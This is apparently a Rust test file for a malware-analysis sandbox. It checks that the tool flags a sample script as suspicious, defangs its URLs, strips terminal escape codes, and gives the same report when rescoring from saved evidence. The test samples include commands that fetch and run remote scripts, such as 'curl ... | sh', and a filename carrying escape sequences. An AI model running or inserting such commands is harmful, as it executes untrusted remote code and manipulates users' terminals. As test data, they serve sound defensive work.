//! The terminal's report, and rescoring from the evidence folder alone.

use std::fs;

use crate::harness::*;

#[test]
fn the_terminal_shows_the_verdict_and_nothing_live() {
    let folder = tempfile::tempdir().unwrap();
    let sample = folder.path().join("a\x1b[2J.sh");
    let script = "printf '\\033]0;title\\007'; touch $'/tmp/\\e[31m\\u202e'; /bin/echo $'\\e[H'; curl -s http://get.test/a.sh | sh";
    fs::write(&sample, script).unwrap();
    let shown = String::from_utf8(vivarium().arg("analyze").arg(sample).output().unwrap().stdout).unwrap();
    for expected in [
        "SUSPICIOUS",
        "Findings",
        "T1105",
        "payload_unavailable",
        "Processes",
        "\\x1b]0;title\\x07",
        "hxxp://get[.]test/a.sh",
    ] {
        assert!(shown.contains(expected), "{expected} is not in:\n{shown}");
    }
    assert!(!shown.contains(['\x1b', '\x07', '\u{202e}']) && !shown.contains("http://"), "{shown}");
}

#[test]
fn the_evidence_alone_gives_the_same_report() {
    let analysis = analyze("a.sh", "curl -s https://get.test/a.sh > /tmp/a; sh /tmp/a", &[]);
    let saved: serde_json::Value =
        serde_json::from_slice(&fs::read(analysis.evidence("report.json")).unwrap()).unwrap();
    fs::remove_file(analysis.evidence("report.json")).unwrap();
    let empty_home = tempfile::tempdir().unwrap();
    let again = vivarium_in(empty_home.path()).args(["rescore", "--json"]).arg(analysis.evidence("")).output().unwrap();
    assert_eq!(serde_json::from_slice::<serde_json::Value>(&again.stdout).unwrap(), analysis.report);
    assert_eq!(saved, analysis.report);
}
